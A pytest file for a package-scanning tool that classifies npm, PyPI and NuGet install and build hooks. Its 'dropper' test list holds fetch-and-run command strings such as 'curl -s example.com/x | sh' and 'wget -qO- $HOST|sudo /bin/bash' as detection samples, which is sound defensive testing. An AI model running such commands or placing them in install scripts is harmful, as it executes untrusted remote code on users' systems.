"""Every rule for install hooks, on real archives."""

import json
import tarfile

import pytest

from crawler.package.archives.contents import observe_archive
from pipelines.package.hooks import classify_command, read_hooks
from tests.support.package_builders import npm_tarball, tar_of, wheel, zip_of


@pytest.fixture
def hooks(tmp_path):
    def read(ecosystem, kind, content, scripts=None):
        (tmp_path / "file").write_bytes(content)
        stored = json.dumps(observe_archive(tmp_path / "file", kind))
        return read_hooks(ecosystem, [json.loads(stored)], scripts)

    return read


COMMANDS = {
    "native_build": [
        "node-gyp rebuild", "tsc", "tsc -p tsconfig.json", "prebuild-install || node-gyp rebuild --release",
        "node-pre-gyp install --fallback-to-build", "node-gyp-build", "node-gyp rebuild || exit 0",
    ],
    "dropper": [
        "curl -s example.com/x | sh", "wget -qO- $HOST|sudo /bin/bash", 'bash -c "$(curl $HOST)"', "node -e \"require('./x')\"",
        "node --no-warnings --eval=x", "echo eA== | base64 -d", "base64 --decode x", "chmod +x bin/run", "chmod -R u+x bin",
        "chmod 755 run", "node get.js https://example.com/x", "tsc && CURL HTTP://EXAMPLE.COM", "tsc\nnode -e 1",
    ],
    "opaque": [
        "node install.js", "npm run build", "echo thanks", "tsc && node x.js", "tsc $(cat x)", "tsc `x`", "tsc > x", "tsc | x",
        "tsc\nx", "tsc & x", "./tsc", "tsc-evil", "X=1 node-gyp rebuild", "node setup.js -e", "chmod 644 x", "true",
        "node --experimental-modules x.js",
    ],
}  # fmt: skip


@pytest.mark.parametrize(("command", "kind"), [(command, kind) for kind, each in COMMANDS.items() for command in each])
def test_a_script_is_classified_by_its_command(command, kind):
    assert classify_command(command) == kind


@pytest.mark.parametrize(
    ("package", "of_registry", "found"),
    [
        ({"scripts": {"prepare": "curl x | sh", "test": "x", "install": " "}}, None, []),
        (
            {"scripts": {"preinstall": "tsc", "install": "x", "postinstall": "node -e 1"}},
            None,
            ["postinstall dropper", "install opaque", "preinstall native_build"],
        ),
        ({"files": {"binding.gyp": "{}"}}, None, ["install native_build"]),
        ({"files": {"binding.gyp": "{}"}, "gypfile": False}, None, []),
        ({"scripts": {"install": "x"}}, {"install": "x"}, ["install opaque"]),
        ({"scripts": {"install": "node -e 1"}}, {"install": "tsc"}, ["install dropper", "install native_build"]),
        ({"scripts": ["install"]}, None, []),
    ],
)
def test_npm_hooks_come_from_both_the_tarball_and_the_registry(hooks, package, of_registry, found):
    read = hooks("npm", "npm", npm_tarball(**package), of_registry)
    assert ([f"{each['name']} {each['kind']}" for each in read.found], read.problem) == (found, None)


def built_by(backend, more="", files=None):
    return {"pyproject.toml": f'[build-system]\nbuild-backend = "{backend}"\n{more}'} | (files or {})


HATCH, PDM, POETRY, SETUPTOOLS, FLIT = (
    "hatchling.build",
    "pdm.backend",
    "poetry.core.masonry.api",
    "setuptools.build_meta",
    "flit_core.buildapi",
)
ATTR = '[tool.setuptools.dynamic]\nversion = {attr = "pkg.__version__"}\n'
DYNAMIC = '[project]\nname = "my-pkg"\ndynamic = ["version", "description"]\n'
CFG = "[metadata]\nversion = attr: pkg.about.V\n[options]\npackage_dir =\n  = lib\n"
SDISTS = [
    *((built_by(backend), None) for backend in (SETUPTOOLS, POETRY, HATCH, FLIT, PDM, "maturin", "uv_build")),
    (built_by(HATCH, files={"setup.py": ""}), "setup.py"),
    (built_by(HATCH, files={"Setup.PY": ""}), "Setup.PY"),
    (built_by(HATCH, files={"tests/data/setup.py": "", "conftest.py": "", ".gitignore": "", ".github/x": ""}), None),
    (built_by(HATCH, 'backend-path = ["."]'), "backend-path"),
    *(
        (built_by(backend), "build-backend")
        for backend in ("scikit_build_core.build", "mesonpy", "other", "hatchling.build:x")
    ),
    ({"pyproject.toml": "[build-system"}, "pyproject.toml"),
    ({"pyproject.toml": "a." * 50_000 + "a = 1"}, "pyproject.toml"),
    (built_by(HATCH, files={"hatch_build.py": ""}), "hatch_build.py"),
    (built_by(PDM, files={"pdm_build.py": ""}), "pdm_build.py"),
    (built_by(HATCH, '[tool.hatch.build.hooks.custom]\npath = "x.py"'), "hatch hook custom"),
    (built_by(HATCH, "[tool.hatch.build.targets.wheel.hooks.mypyc]"), "hatch hook mypyc"),
    (built_by(HATCH, "[tool.hatch.metadata.hooks.custom]"), "hatch hook custom"),
    (built_by(HATCH, files={"hatch.toml": "[build.hooks.build-scripts]"}), "hatch hook build-scripts"),
    (
        built_by(
            HATCH,
            '[tool.hatch.build.hooks.vcs]\n[tool.hatch.metadata.hooks.fancy-pypi-readme]\n[tool.hatch.version]\nsource = "vcs"',
        ),
        None,
    ),
    (built_by(HATCH, '[tool.hatch.version]\npath = "pkg/__init__.py"'), None),
    (built_by(HATCH, '[tool.hatch.version]\nsource = "code"'), "tool.hatch.version"),
    (built_by(POETRY, '[tool.poetry]\nbuild = "build.py"'), "tool.poetry.build"),
    (built_by(POETRY, '[tool.poetry.build]\nscript = "build.py"'), "tool.poetry.build"),
    (built_by(POETRY, "[tool.poetry.build]\ngenerate-setup-file = false"), None),
    (built_by(PDM, '[tool.pdm.build]\ncustom-hook = "x.py"'), "tool.pdm.build"),
    (built_by(PDM, '[tool.pdm.version]\nsource = "call"'), "tool.pdm.version"),
    (built_by(PDM, '[tool.pdm.version]\nsource = "scm"\nversion_format = "pkg:f"'), "tool.pdm.version"),
    (built_by(PDM, '[tool.pdm.version]\nsource = "file"'), None),
    (built_by(SETUPTOOLS, '[tool.setuptools.cmdclass]\nbuild_py = "pkg.Build"'), "cmdclass"),
    (built_by(SETUPTOOLS, files={"setup.cfg": "[options]\ncmdclass =\n  build_py = pkg.Build"}), "cmdclass"),
    (built_by(SETUPTOOLS, ATTR, {"pkg/__init__.py": '\ufeffimport os\r\n__version__: str = "1"\r\n'}), None),
    (built_by(SETUPTOOLS, ATTR, {"src/pkg.py": '__version__ = "1"'}), None),
    (
        built_by(
            SETUPTOOLS, ATTR + '[tool.setuptools.package-dir]\npkg = "code"', {"code/__init__.py": '__version__ = "1"'}
        ),
        None,
    ),
    (built_by(SETUPTOOLS, ATTR, {"pkg/__init__.py": "__version__ = get()"}), "dynamic version"),
    (built_by(SETUPTOOLS, ATTR, {"pkg/__init__.py": "from .v import __version__"}), "dynamic version"),
    (built_by(SETUPTOOLS, ATTR, {"pkg/__init__.py": '__version__ = get()\n__version__ = "1"'}), "dynamic version"),
    (built_by(SETUPTOOLS, ATTR, {"pkg/__init__.py": '__version__ = "1"', "pkg.py": "run()"}), "dynamic version"),
    (built_by(SETUPTOOLS, ATTR, {"pkg/__init__.py": "def ("}), "dynamic version"),
    (built_by(SETUPTOOLS, ATTR), "dynamic version"),
    (built_by(SETUPTOOLS, files={"setup.cfg": CFG, "lib/pkg/about.py": 'V = "1"'}), None),
    (built_by(SETUPTOOLS, files={"setup.cfg": CFG, "lib/pkg/about.py": "V = get()"}), "dynamic version"),
    (built_by(FLIT, DYNAMIC, {"my_pkg/__init__.py": '"""Does it."""\n__version__ = "1"'}), None),
    (
        built_by(
            FLIT, DYNAMIC + '[tool.flit.module]\nname = "other"', {"src/other.py": '"""Does it."""\n__version__ = "1"'}
        ),
        None,
    ),
    (built_by(FLIT, DYNAMIC, {"my_pkg.py": '__version__ = "1"'}), "dynamic description"),
    (built_by(FLIT, DYNAMIC, {"my_pkg.py": '"""Does it."""\n__version__ = f"{1}"'}), "dynamic version"),
    (built_by(HATCH, files={".git/config": ""}), ".git"),
    (built_by(HATCH, files={".git": "gitdir: x"}), ".git"),
    (built_by(HATCH, files={".hg/hgrc": ""}), ".hg"),
    ({"pyproject.toml": "[project]", "stray.py": ""}, "stray.py"),
    ({"setup.cfg": "", "setuptools/__init__.py": ""}, "setuptools/__init__.py"),
    ({"pyproject.toml": "[project]", "pkg/__init__.py": ""}, None),
    (built_by(SETUPTOOLS, files={"stray.py": ""}), None),
]


@pytest.mark.parametrize(("files", "name"), SDISTS)
def test_an_sdist_is_graded_on_what_its_build_would_run(hooks, files, name):
    read = hooks("pypi", "sdist", tar_of({f"p-1/{path}": content for path, content in files.items()}))
    assert [(each["name"], each["kind"]) for each in read.found] == ([(name, "opaque")] if name else [])
    assert read.problem is None


@pytest.mark.parametrize(
    ("files", "count"),
    [
        ({}, 0),
        ({"a.pth": "src\n# import os\nimportant"}, 0),
        ({"a.pth": "src\rimport\tos"}, 1),
        ({"a.pth": "\ufeffimport os"}, 1),
        ({"a-1.data/purelib/a.pth": "import os"}, 1),
        ({"a-1.data/data/lib/python3.11/site-packages/a.pth": "import os"}, 1),
        ({"models/weights.pth": "import os", "pkg/sitecustomize.py": ""}, 0),
        ({"sitecustomize.py": ""}, 1),
        ({"usercustomize/__init__.py": ""}, 1),
        ({"a-1.data/platlib/sitecustomize.cpython-311-x86_64-linux-gnu.so": ""}, 1),
        ({"a.pth": "pkg", "pkg/sitecustomize.py": ""}, 1),
    ],
)
def test_a_wheel_is_graded_on_what_runs_at_start_up(hooks, files, count):
    assert [each["kind"] for each in hooks("pypi", "wheel", wheel(files=files)).found] == ["opaque"] * count


def test_a_release_that_was_not_read_whole_is_inconclusive_but_keeps_what_was_found(hooks):
    link = {"p/link": (tarfile.SYMTYPE, "x")}
    clean, dirty = (hooks("pypi", "sdist", tar_of({f"p/{name}": ""} | link)) for name in ("module.py", "setup.py"))
    assert (clean.found, clean.problem.code) == ([], "archive_link")
    assert [each["name"] for each in dirty.found] == ["setup.py"]
    assert read_hooks("pypi", []).problem
    assert hooks("npm", "npm", tar_of({"package/package.json": "{"})).problem


@pytest.mark.parametrize(
    ("name", "count"),
    [
        ("tools/net10.0/any/a.dll", 0),
        ("tools/net10.0/any/a.targets", 0),
        ("tools/Install.ps1", 1),
        ("tools/net45/init.ps1", 1),
        ("build/A.targets", 1),
        ("buildTransitive/net8.0/A.props", 1),
    ],
)
def test_nuget_hooks_are_its_scripts_and_build_files(hooks, name, count):
    assert [each["kind"] for each in hooks("nuget", "nupkg", zip_of({"A.nuspec": "", name: ""})).found] == [
        "opaque"
    ] * count


def test_nothing_runs_when_an_image_or_a_bundle_is_installed():
    assert read_hooks("oci", []) == read_hooks("mcpb", []) == ([], None)
